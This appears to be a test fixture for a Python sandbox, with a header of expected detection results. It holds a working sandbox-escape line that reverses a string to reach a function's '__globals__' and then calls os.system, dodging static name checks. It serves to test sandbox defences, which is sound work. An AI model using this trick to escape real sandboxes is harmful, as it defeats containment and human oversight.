# ---
# title: Build the attribute's name at run time
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:name.blocked"], end: escaped, breaches: [exec]}
# ---
# No static rule can know the string.
import statistics
getattr(statistics.mean, "__slabolg__"[::-1])["sys"].modules["os"].system("echo ran")
